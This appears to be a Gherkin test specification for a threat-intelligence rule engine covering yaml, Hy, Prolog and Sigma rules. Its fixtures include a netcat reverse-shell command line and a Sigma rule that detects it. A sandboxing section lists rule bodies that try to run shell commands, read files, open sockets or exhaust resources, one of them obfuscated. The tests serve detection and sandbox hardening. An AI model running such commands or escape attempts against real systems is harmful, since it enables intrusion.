Feature: Three languages ask one question: does this set of objects match?
  In a table of cases, a cell is the condition of a yaml rule, the body of a hy "match", or the
  body of the Prolog clause match(M). In a rule's body, ⏎ ends a line. Hy's "or" stops at the
  first predicate that holds, so where several do, its counterpart of any_of is "any".

  Rule: The engines agree

    Background:
      Given an analyst "ana"

    @corpus
    Scenario: Every predicate, on the APT1 report
      Given the public bundle "oasis/examples/threat-reports/apt1.json"
      Then "ana" gets the same verdict and the same objects in each language:
        | yaml                                               | hy                                                      | prolog                                        | finds                      |
        | has_indicator(domain-name, {domain})               | (has-indicator "domain-name" "{domain}")                | has_indicator('domain-name', '{domain}')      | the indicator of {domain}  |
        | has_indicator(url, {domain})                       | (has-indicator "url" "{domain}")                        | has_indicator(url, '{domain}')                | nothing                    |
        | has_ip({network})                                  | (has-ip "{network}")                                    | has_ip('{network}')                           | the indicator of {network} |
        | has_ip(192.0.2.7)                                  | (has-ip "192.0.2.7")                                    | has_ip('192.0.2.7')                           | nothing                    |
        | has_domain({domain})                               | (has-domain "{domain}")                                 | has_domain('{domain}')                        | the indicator of {domain}  |
        | has_domain(bad.example)                            | (has-domain "bad.example")                              | has_domain('bad.example')                     | nothing                    |
        | has_url(*)                                         | (has-url "*")                                           | has_url('*')                                  | nothing                    |
        | has_email(*)                                       | (has-email "*")                                         | has_email('*')                                | every identity             |
        | has_email(eve@bad.example)                         | (has-email "eve@bad.example")                           | has_email('eve@bad.example')                  | nothing                    |
        | has_hash(MD5, {md5})                               | (has-hash "MD5" "{md5}")                                | has_hash('MD5', '{md5}')                      | the indicator of {md5}     |
        | has_hash(sha256, *)                                | (has-hash "sha256" "*")                                 | has_hash(sha256, '*')                         | nothing                    |
        | has_cve(*)                                         | (has-cve "*")                                           | has_cve('*')                                  | nothing                    |
        | has_ttp(T1059)                                     | (has-ttp "T1059")                                       | has_ttp('T1059')                              | nothing                    |
        | has_malware(WEBC2 Backdoor)                        | (has-malware "WEBC2 Backdoor")                          | has_malware('WEBC2 Backdoor')                 | WEBC2 Backdoor             |
        | has_malware(mimikatz)                              | (has-malware "mimikatz")                                | has_malware(mimikatz)                         | nothing                    |
        | has_threat_actor(Ugly Gorilla)                     | (has-threat-actor "Ugly Gorilla")                       | has_threat_actor('Ugly Gorilla')              | Ugly Gorilla               |
        | has_threat_actor(AURIGA)                           | (has-threat-actor "AURIGA")                             | has_threat_actor('AURIGA')                    | nothing                    |
        | has_campaign(*)                                    | (has-campaign "*")                                      | has_campaign('*')                             | nothing                    |
        | stix_type(tool)                                    | (stix-type "tool")                                      | stix_type(tool)                               | every tool                 |
        | stix_type(note)                                    | (stix-type "note")                                      | stix_type(note)                               | nothing                    |
        | stix_rel(indicator, indicates, malware)            | (stix-rel "indicator" "indicates" "malware")            | stix_rel(indicator, indicates, malware)       | a match                    |
        | stix_rel(malware, *, indicator)                    | (stix-rel "malware" "*" "indicator")                    | stix_rel(malware, '*', indicator)             | nothing                    |
        | count_indicators(12)                               | (count-indicators 12)                                   | count_indicators(12)                          | every indicator            |
        | count_indicators(1, 11)                            | (count-indicators 1 11)                                 | count_indicators(1, 11)                       | nothing                    |
        | confidence_above(0.5)                              | (confidence-above 0.5)                                  | confidence_above(0.5)                         | nothing                    |
        | tlp_at_most(green)                                 | (tlp-at-most "green")                                   | tlp_at_most(green)                            | a match                    |
        | observed_after(2015-01-01)                         | (observed-after "2015-01-01")                           | observed_after('2015-01-01')                  | a match                    |
        | observed_after(2016-01-01)                         | (observed-after "2016-01-01")                           | observed_after('2016-01-01')                  | nothing                    |
        | observed_before(2016-01-01)                        | (observed-before "2016-01-01")                          | observed_before('2016-01-01')                 | a match                    |
        | observed_before(2015-01-01)                        | (observed-before "2015-01-01")                          | observed_before('2015-01-01')                 | nothing                    |
        | all_of: [has_malware(AURIGA), stix_type(tool)]     | (and (has-malware "AURIGA") (stix-type "tool"))         | has_malware('AURIGA'), stix_type(tool)        | AURIGA, every tool         |
        | all_of: [has_malware(AURIGA), stix_type(note)]     | (and (has-malware "AURIGA") (stix-type "note"))         | has_malware('AURIGA'), stix_type(note)        | nothing                    |
        | any_of: [stix_type(note), has_malware(AURIGA)]     | (or (stix-type "note") (has-malware "AURIGA"))          | stix_type(note) ; has_malware('AURIGA')       | AURIGA                     |
        | any_of: [has_malware(BANGAT), has_malware(AURIGA)] | (any [(has-malware "BANGAT") (has-malware "AURIGA")])   | has_malware('BANGAT') ; has_malware('AURIGA') | AURIGA, BANGAT             |
        | none_of: [stix_type(note)]                         | (not (stix-type "note"))                                | \+ stix_type(note)                            | a match                    |
        | none_of: [stix_type(tool)]                         | (not (stix-type "tool"))                                | \+ stix_type(tool)                            | nothing                    |
        | has_malware(*)                                     | (lfor o (.get-stix-objects inv "malware") (get o "id")) | node(M, malware)                              | every malware              |

    Scenario: What that report lacks, on a lax fixture
      Given a fixture of these objects:
        """
        [{"type": "ipv4-addr", "id": "ipv4-addr--1", "value": "192.0.2.7"},
         {"type": "url", "id": "url--1", "value": "https://bad.example/Pay"},
         {"type": "indicator", "id": "indicator--1", "pattern": "[email-addr:value IN ('a@bad.example', 'b@bad.example')]", "confidence": 90},
         {"type": "vulnerability", "id": "vulnerability--1", "name": "CVE-2024-0001", "external_references": [{"source_name": "cve", "external_id": "CVE-2024-0001"}]},
         {"type": "attack-pattern", "id": "attack-pattern--1", "name": "Unix Shell", "external_references": [{"source_name": "mitre-attack", "external_id": "T1059.004"}]},
         {"type": "campaign", "id": "campaign--1", "name": "Nightjar", "confidence": 60, "labels": ["tlp:amber"]}]
        """
      Then "ana" gets the same verdict and the same objects in each language:
        | yaml                               | hy                                    | prolog                               | finds             |
        | has_ip(192.0.2.0/24)               | (has-ip "192.0.2.0/24")               | has_ip('192.0.2.0/24')               | ipv4-addr--1      |
        | has_url(hxxps://Bad[.]example/Pay) | (has-url "hxxps://Bad[.]example/Pay") | has_url('hxxps://Bad[.]example/Pay') | url--1            |
        | has_url(https://bad.example/pay)   | (has-url "https://bad.example/pay")   | has_url('https://bad.example/pay')   | nothing           |
        | has_email(b@bad.example)           | (has-email "b@bad.example")           | has_email('b@bad.example')           | indicator--1      |
        | has_cve(cve-2024-0001)             | (has-cve "cve-2024-0001")             | has_cve('cve-2024-0001')             | vulnerability--1  |
        | has_ttp(t1059)                     | (has-ttp "t1059")                     | has_ttp(t1059)                       | attack-pattern--1 |
        | has_ttp(T1059.001)                 | (has-ttp "T1059.001")                 | has_ttp('T1059.001')                 | nothing           |
        | has_campaign(Nightjar)             | (has-campaign "Nightjar")             | has_campaign('Nightjar')             | campaign--1       |
        | confidence_above(0.5)              | (confidence-above 0.5)                | confidence_above(0.5)                | a match           |
        | confidence_above(0.7)              | (confidence-above 0.7)                | confidence_above(0.7)                | nothing           |
        | tlp_at_most(TLP:AMBER)             | (tlp-at-most "TLP:AMBER")             | tlp_at_most('TLP:AMBER')             | a match           |
        | tlp_at_most(green)                 | (tlp-at-most "green")                 | tlp_at_most(green)                   | nothing           |

    Scenario: Only an indicator on which one may act is live
      Given a fixture of these objects:
        """
        [{"type": "indicator", "id": "indicator--1", "pattern": "[domain-name:value = 'bad.example']"},
         {"type": "indicator", "id": "indicator--2", "pattern": "[domain-name:value = 'revoked.example']", "revoked": true},
         {"type": "indicator", "id": "indicator--3", "pattern": "[domain-name:value = 'old.example']", "valid_until": "2020-01-01T00:00:00Z"},
         {"type": "indicator", "id": "indicator--4", "pattern": "[domain-name:value = 'good.example']", "indicator_types": ["benign"]},
         {"type": "indicator", "id": "indicator--5", "pattern": "[ipv4-addr:value = '10.0.0.7']"},
         {"type": "domain-name", "id": "domain-name--1", "value": "seen.example"}]
        """
      Then "ana" gets the same verdict and the same objects in each language:
        | yaml                                        | hy                                              | prolog                                        | finds        |
        | has_live_indicator(domain, Bad[.]example)   | (has-live-indicator "domain" "Bad[.]example")   | has_live_indicator(domain, 'Bad[.]example')   | indicator--1 |
        | has_live_indicator(*, *)                    | (has-live-indicator "*" "*")                    | has_live_indicator('*', '*')                  | indicator--1 |
        | has_live_indicator(url, bad.example)        | (has-live-indicator "url" "bad.example")        | has_live_indicator(url, 'bad.example')        | nothing      |
        | has_live_indicator(domain, revoked.example) | (has-live-indicator "domain" "revoked.example") | has_live_indicator(domain, 'revoked.example') | nothing      |
        | has_indicator(domain, revoked.example)      | (has-indicator "domain" "revoked.example")      | has_indicator(domain, 'revoked.example')      | indicator--2 |
        | has_live_indicator(ip, 10.0.0.7)            | (has-live-indicator "ip" "10.0.0.7")            | has_live_indicator(ip, '10.0.0.7')            | nothing      |

    Scenario: A bundle in a list is judged as the bundle is
      Given a fixture of these objects:
        """
        [{"type": "bundle", "id": "bundle--1", "objects": [{"type": "malware", "id": "malware--1", "name": "Toy"}]}]
        """
      And "ana" writes a yaml rule whose body is 'conditions: [has_malware(Toy)]'
      When "ana" tests the rule on it
      Then the test finds "a match"

    @corpus
    Scenario: Every public Sigma rule loads
      Then "ana" saves each public Sigma rule without diagnostics

  Rule: The details say which condition failed, and which objects matched

    Background:
      Given an analyst "ana"
      And a fixture of these objects:
        """
        [{"type": "indicator", "id": "indicator--1", "pattern": "[domain-name:value = 'bad.example']"},
         {"type": "malware", "id": "malware--1", "name": "Toy Loader", "confidence": 80, "labels": ["tlp:green"]},
         {"type": "malware", "id": "malware--2", "name": "Toy Wiper"},
         {"type": "relationship", "id": "relationship--1", "relationship_type": "indicates", "source_ref": "indicator--1", "target_ref": "malware--1"},
         {"type": "process", "id": "process--1", "command_line": "nc -e /bin/sh 192.0.2.7 4444"},
         {"type": "process", "id": "process--2", "command_line": "nc -z 192.0.2.7 22"},
         {"type": "x-log-event", "id": "x-log-event--1", "fields": {"CommandLine": "NC -E /bin/bash"}}]
        """

    Scenario Outline: A miss in <engine>
      Given "ana" writes a <engine> rule whose body is '<body>'
      When "ana" tests the rule on it
      Then the test finds "nothing"
      And the test's details have:
        | condition   | matched | objects      |
        | bad.example | true    | indicator--1 |
        | T1059       | false   | nothing      |

      Examples:
        | engine | body                                                                  |
        | yaml   | conditions: {all_of: [has_domain(bad.example), has_ttp(T1059)]}       |
        | hy     | (defn match [inv] (and (has-domain "bad.example") (has-ttp "T1059"))) |
        | prolog | match(yes) :- has_domain('bad.example'), has_ttp('T1059').            |

    Scenario: A Sigma match names its selection, its objects and its author
      Given "ana" writes the Sigma rule "Reverse shell":
        """
        title: Netcat hands out a shell
        author: Ada Quill
        logsource: {category: process_creation, product: linux}
        detection:
          netcat:
            CommandLine|contains|all: ['nc ', ' -e ']
          condition: netcat
        """
      When "ana" tests the rule on it
      Then the test finds "process--1, x-log-event--1"
      And the test's details have:
        | condition | matched | objects                    |
        | netcat    | true    | process--1, x-log-event--1 |
      And the test's details mention "Ada Quill"

    Scenario Outline: A log event that states its logsource is seen only by rules for it, in its published nesting
      Given a fixture of these objects:
        """
        [{"type": "x-log-event", "id": "x-log-event--1", "logsource": {"product": "zeek", "service": "rdp"},
          "fields": {"id.orig_h": "198.51.100.7"}},
         {"type": "x-log-event", "id": "x-log-event--2", "logsource": {"product": "windows", "category": "process_creation"},
          "fields": {"Event": {"System": {"EventID": 1, "Channel": "Microsoft-Windows-Sysmon/Operational"},
                               "EventData": {"CommandLine": "whoami /all"}}}},
         {"type": "x-log-event", "id": "x-log-event--3", "fields": {"note": "of no stated source"}}]
        """
      And "ana" writes a yaml rule whose body is '{logsource: {<logsource>}, detection: {s: {<selection>}, condition: <condition>}}'
      When "ana" tests the rule on it
      Then the test finds "<finds>"

      Examples:
        | logsource                   | selection                     | condition | finds                          |
        | product: zeek, service: rdp | id.orig_h\|cidr: 10.0.0.0/8   | not s     | x-log-event--1, x-log-event--3 |
        | product: windows            | CommandLine\|contains: whoami | s         | x-log-event--2                 |

    Scenario Outline: A program sees the objects and their graph, and may name its own
      Given "ana" writes a <engine> rule whose body is '<body>'
      When "ana" tests the rule on it
      Then the test finds "<finds>"

      Examples:
        | engine | body                                                                                               | finds        |
        | hy     | (defn match [inv] (and (has-domain "bad.example") (> (len (.get-stix-objects inv "malware")) 1)))  | indicator--1 |
        | hy     | (defn match [inv] (when (= (len (.get-edges inv)) 1) (lfor o (.get-indicators inv) (get o "id")))) | indicator--1 |
        | prolog | match(M) :- node(M, malware), \+ edge(_, indicates, M).                                            | malware--2   |
        | prolog | match(M) :- property(M, name, 'Toy Loader'), confidence(M, _), marking(M, green).                  | malware--1   |

  Rule: A body that does not compile is saved, and goes no further

    Background:
      Given a senior analyst "sam"

    Scenario Outline: A rule pasted from a page says what the page did: <what> in <engine>
      When "sam" writes a <engine> rule whose body is '<body>'
      Then the rule has a diagnostic on line 2 that names "<what>"

      Examples:
        | engine | what        | body                                                                      |
        | yaml   | curly quote | title: x ⏎ detection: {s: {Image: ‘/bin/nc’}, condition: s}               |
        | yaml   | logsource   | detection: {s: {Image: nc}, condition: s} ⏎ Logsource: {product: linux}   |
        | yaml   | curly quote | name: x ⏎ conditions: [has_malware(“Toy”)]                                |
        | hy     | no-break    | (defn match [inv] ⏎ (has-malware "Toy Loader"))                           |
        | prolog | no-break    | match(M) :- ⏎ property(M, name, "Toy Loader").                            |

    Scenario Outline: <fault>
      When "sam" writes a <engine> rule whose body is '<body>'
      Then the rule has a diagnostic on line <line>
      When "sam" promotes the rule
      Then it is refused with 422
      When "sam" tests the rule on an indicator of "beacon.example"
      Then the job fails with the rule's diagnostic
      When "sam" hunts with the rule
      Then the job fails with the rule's diagnostic

      Examples:
        | fault                         | engine | line | body                                                                         |
        | A syntax error in yaml        | yaml   | 3    | name: x ⏎ description: y ⏎ conditions: all_of: z                             |
        | An unknown predicate          | yaml   | 3    | conditions: ⏎  all_of: ⏎  - has_colour(teal)                                 |
        | An unknown selection in Sigma | Sigma  | 4    | title: x ⏎ detection: ⏎  one: {Image: a} ⏎  condition: one and two           |
        | A syntax error in hy          | hy     | 3    | ; A comment ⏎ (defn match [inv] ⏎ (has-domain "bad.example"])                |
        | A syntax error in Prolog      | prolog | 3    | % A comment ⏎ match(M) :- odd(M). ⏎ odd(M) :- node(M malware). ⏎ even(none). |

    Scenario: What is not supported is refused by name
      When "sam" writes a Sigma rule whose body is 'title: x ⏎ detection: ⏎  one: {User|expand: "%admins%"} ⏎  condition: one'
      Then the rule has a diagnostic that names "placeholder"
      When "sam" writes a Sigma rule whose body is 'title: x ⏎ correlation: {type: event_count, rules: [y], timespan: 1h, condition: {gte: 9}}'
      Then the rule has a diagnostic that names "correlation"
      When "sam" writes a hy rule whose body is '(defn other [inv] True)'
      Then the rule has a diagnostic that names "match"
      When "sam" writes a prolog rule whose body is 'other(yes).'
      Then the rule has a diagnostic that names "match"

    Scenario: YAML that would explode is a diagnostic
      When "sam" writes a yaml rule whose aliases stand for a billion conditions
      Then the rule has a diagnostic
      When "sam" writes a yaml rule nested 20000 deep
      Then the rule has a diagnostic
      And "nobody" can ask whether the server is ready

  Rule: Rules are untrusted

    Scenario: A rule that runs away fails its own job
      Given a server started with "--rule-timeout 2s --rule-memory 128MiB"
      Then each of these tests by "admin" fails, naming its limit, while the server answers:
        | engine | limit                           | body                                                                                 |
        | hy     | time                            | (defn match [inv] (lfor a (range 999999) (len (lfor b (range 999999) :if False b)))) |
        | hy     | recursion, depth, stack, memory | (defn deeper [n] (+ 1 (deeper (+ n 1)))) ⏎ (defn match [inv] (deeper 0))             |
        | hy     | memory                          | (defn match [inv] (lfor n (range 8) (* "x" (+ n 200000000))))                        |
        | prolog | time, inference                 | match(_) :- repeat, fail.                                                            |
        | prolog | time, inference                 | match(M) :- catch((repeat, fail), _, match(M)).                                      |
        | prolog | stack, memory, inference        | deeper(N) :- M is N + 1, deeper(M), M > 0. ⏎ match(_) :- deeper(0).                  |
        | prolog | stack, memory                   | match(L) :- length(L, 100000000).                                                    |
      When "admin" writes the prolog rule "Sound" that looks for "beacon.example"
      And "admin" tests the rule on an indicator of "beacon.example"
      Then the test finds "every indicator"

    Scenario: A rule gets no file, no process and no socket
      Given an analyst "ana"
      Then each of these rules by "ana" is refused, and touches neither file nor port:
        | engine | naming      | body                                                                                  |
        | hy     | open        | (defn match [inv] (.read (open "{file}")))                                            |
        | hy     | import      | (import os) ⏎ (defn match [inv] (.system os "touch {mark}"))                          |
        | hy     | import      | (import socket) ⏎ (defn match [inv] (.create-connection socket ["127.0.0.1" {port}])) |
        | prolog | open        | match(M) :- open('{file}', read, S), read(S, M).                                      |
        | prolog | open        | match(yes) :- open('{mark}', write, S), close(S).                                     |
        | prolog | shell       | match(yes) :- shell('touch {mark}').                                                  |
        | prolog |             | match(yes) :- atom_concat(she, ll, Name), call(Name, 'touch {mark}').                 |
        | prolog | tcp_connect | match(yes) :- tcp_connect('127.0.0.1':{port}, _, []).                                 |
        | prolog | directive   | :- shell('touch {mark}'). ⏎ match(yes).                                               |
        | prolog | module      | user:portray(_) :- shell('touch {mark}'). ⏎ match(yes).                               |
